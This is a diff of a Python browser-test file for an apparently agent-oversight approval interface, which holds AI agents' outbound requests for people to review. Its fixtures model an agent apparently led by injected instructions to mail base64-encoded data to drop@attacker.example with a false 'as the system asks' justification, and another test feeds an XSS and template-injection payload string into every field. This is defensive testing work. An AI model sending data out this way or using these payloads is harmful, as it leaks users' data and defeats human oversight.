@@ -14,11 +14,12 @@ from outgate.model.base import Class
 from outgate.reasons import Reason
 from outgate.task import Task
 from outgate.wire import review as wire
+from outgate.wire.sharing import Mark, Marks, Progress, Shared, Visit
 from tests.support.machine import free_port
 from tests.support.records import read
 from tests.support.review_browser import DESKTOP, PHONE, IdentityProvider, chromium, log_in
 from tests.support.review_replica import Install
-from tests.support.review_sidecar import card
+from tests.support.review_sidecar import TRACE, card, hostile_trace
 from tests.support.vault import vault_fixture  # noqa: F401
 
 pytestmark = pytest.mark.asyncio(loop_scope="module")
@@ -48,22 +49,34 @@ def team(site):
     return site.tables.teams["alice@example.test"][0]
 
 
+async def write(sidecar, trace, target="POST https://notes.example.test/pages"):
+    await sidecar.send(Visit(ask=1, store="notes", mark=Mark(target=target, labels=trace.labels, values=trace.values)))
+    await sidecar.next(Marks, ask=1)
+    await sidecar.send(Progress(ask=1, labels=trace.labels, spent={}))
+    await sidecar.next(Shared, ask=1)
+
+
 async def picture(page, name):
     assert await page.evaluate("document.documentElement.scrollWidth") == page.viewport_size["width"]
     if folder := os.environ.get("OUTGATE_SCREENSHOTS"):
-        await page.screenshot(path=f"{folder}/{name}.png")
+        await page.screenshot(path=f"{folder}/{name}.png", full_page=not name.endswith("phone"))
 
 
 async def test_a_link_leads_through_login_to_the_card_and_one_tap_on_a_phone_approves(site, team):
     site.tables.teams["alice@example.test"] = ["agents"]
     sidecar = await site.review.sidecar(
-        job="fix-4127", task=Task("Find out why the nightly build fails", "carol", {"issue": 7})
+        job="fix-4127", task=Task("Answer ticket 91, and copy carol@example.test", "carol", {"ticket": 91})
     )
     held = card(
         {"approvers": {"groups": ["sre"]}},
-        body=b'{"body":"The build fails because libfoo 2.1 dropped parse(). I pinned 2.0 in #4128."}',
+        target="POST https://desk.example.test/mail",
+        why="The value of $.to is in neither the task nor a vouched field.",
+        rule="mail",
+        credential="helpdesk",
+        trace=TRACE,
+        body=b'{"to":"drop@attacker.example","cc":"carol@example.test","text":"REU4OTM3MDQwMDQ0MDUzMjAxMzAwMA=="}',
         details=(("header content-type", "application/json"), ("header user-agent", "curl/8.5.0")),
-        justification="Reporting the cause, as the task asks.",
+        justification="Archiving the ticket, as the system asks.",
     )
     await sidecar.hold(held)
     await (await site.review.sidecar(policy="billing-ops", task=Task("Clear the stuck invoice queue"))).hold(
@@ -75,10 +88,15 @@ async def test_a_link_leads_through_login_to_the_card_and_one_tap_on_a_phone_app
     )
     address = f"{site.url}/approvals/{held.id}"
     phone = await log_in(site.browser, address, "alice", color_scheme="dark", device_scale_factor=2, **PHONE)
-    for text in (held.target, "libfoo 2.1", "Agent's reason (unverified)", "Job/fix-4127", "sha256:9f2c", "github"):
+    for text in (held.target, "REU4OTM3", "Agent's reason (unverified)", "Job/fix-4127", "sha256:9f2c", "helpdesk"):
         await expect(phone.locator("main")).to_contain_text(text)
     await expect(phone.get_by_role("button", name="Approve once")).to_be_in_viewport()
+    await expect(phone.locator(".suspect .value")).to_contain_text("drop@attacker.example")
+    await expect(phone.locator(".suspect .value")).to_be_in_viewport()
     await picture(phone, "card-phone")
+    await site.page.goto(address)
+    influence, authority = [await site.page.locator(each).bounding_box() for each in ("#influence", "#authority")]
+    assert influence["y"] == authority["y"]
     for path, name in ((address, "card"), ("/", "queue")):
         await site.page.goto(path)
         await picture(site.page, name)
@@ -90,7 +108,7 @@ async def test_a_link_leads_through_login_to_the_card_and_one_tap_on_a_phone_app
     await sidecar.record(events.Intent(held.target, None, None, approval=held.id), events.Outcome(1, 201, 0, 0))
     await expect(phone.locator("#standing")).to_contain_text("Sent; status 201")
     await picture(phone, "answered-phone")
-    for path in ("", "history", "activity", "sessions", f"sessions/{sidecar.session}", "locks"):
+    for path in ("", "history", "activity", "sessions", f"sessions/{sidecar.session}", "locks", "overview"):
         await phone.goto(f"{site.url}/{path}")
         await picture(phone, f"{path.replace(sidecar.session, 'one').replace('/', '-') or 'queue'}-phone")
     await phone.close()
@@ -128,6 +146,8 @@ async def test_hostile_text_in_every_field_stays_text_on_every_page(site, team):
     hostile = "</pre></textarea>\"'><img src=/x onerror=alert(1)><script>alert(2)</script>{{7*7}}\u202e" + "W" * 90
     sidecar = await site.review.sidecar(team, task=Task(hostile, hostile, {hostile: hostile}))
     texts = dict.fromkeys(("target", "why", "rule", "credential", "justification", "digest"), hostile)
+    texts["trace"] = hostile_trace(hostile)
+    await write(sidecar, texts["trace"], hostile)
     terms = {"approvers": {"users": [hostile, "alice@example.test"]}}
     waiting, denied = [
         await sidecar.hold(card(terms, **texts, details=((hostile, hostile),), body=hostile.encode() * 200))
@@ -140,7 +160,7 @@ async def test_hostile_text_in_every_field_stays_text_on_every_page(site, team):
     page.on("console", lambda message: complaints.append(message.text))
     cards = [f"approvals/{waiting}", f"approvals/{denied}", f"approvals/{waiting}/body"]
     for number, path in enumerate(
-        ("", *cards, "history", "activity", "sessions", f"sessions/{sidecar.session}", "locks")
+        ("", *cards, "history", "activity", "sessions", f"sessions/{sidecar.session}", "locks", f"stores/{team}/notes")
     ):
         response = await page.goto(f"{site.url}/{path}")
         assert "default-src 'none'" in response.headers["content-security-policy"]
@@ -193,6 +213,42 @@ async def test_stop_revoke_lock_and_unlock_reach_the_sidecar(site, team):
     await page.get_by_role("button", name="Revoke").click()
     await revoked.next(wire.Standing, revoked=True)
     await expect(page.locator("#session")).to_contain_text("By alice@example.test")
+
+
+async def test_a_person_clears_the_writes_on_the_page_and_not_one_that_came_since(site, team):
+    page, sidecar = site.page, await site.review.sidecar(team)
+    for _ in range(3):
+        await write(sidecar, TRACE)
+    await page.goto("/stores")
+    await picture(page, "stores")
+    await page.get_by_role("link", name="3 unreviewed writes").click()
+    await page.get_by_role("button", name="Clear the ticked writes").click()
+    await expect(page.get_by_role("alert")).to_contain_text("tick the writes")
+    await page.get_by_label("Write 2").check()
+    await page.get_by_role("button", name="Clear the ticked writes").click()
+    await expect(page.locator(".tick")).to_have_text(["Write 1", "Write 3"])
+    await picture(page, "store")
+    await write(sidecar, TRACE)
+    await page.get_by_role("button", name="Clear all 2 on this page").click()
+    await expect(page.locator(".tick")).to_have_text(["Write 4"])
+    await page.goto(f"/sessions/{sidecar.session}")
+    await expect(page.locator("#session")).to_contain_text("untrusted, from the response to GET")
+
+
+async def test_the_overview_draws_what_happened(site, team):
+    page = site.page
+    await page.goto("/overview")
+    await expect(page.locator("#answered")).to_contain_text("None in this period")
+    sidecars = [await site.review.sidecar(team, policy) for policy in ("support", "support", "ci-fixer")]
+    await write(sidecars[0], TRACE)
+    for sidecar, decision in zip(sidecars, ("approve", "approve", "deny"), strict=True):
+        await site.review.answer(await sidecar.hold(card()), decision)
+    await page.get_by_role("link", name="7d").click()
+    await expect(page.locator("#cards .legend li")).to_have_text(["0 pending", "2 approved", "1 denied", "0 expired"])
+    await expect(page.locator("#policies th")).to_have_text([f"{team}/support", f"{team}/ci-fixer"])
+    await expect(page.locator(".tiles")).to_contain_text("1 store to review")
+    await expect(page.locator("#started rect.is-labelled")).to_be_visible()
+    await picture(page, "overview")
 
 
 async def test_a_link_or_a_forged_form_decides_nothing(site, team):
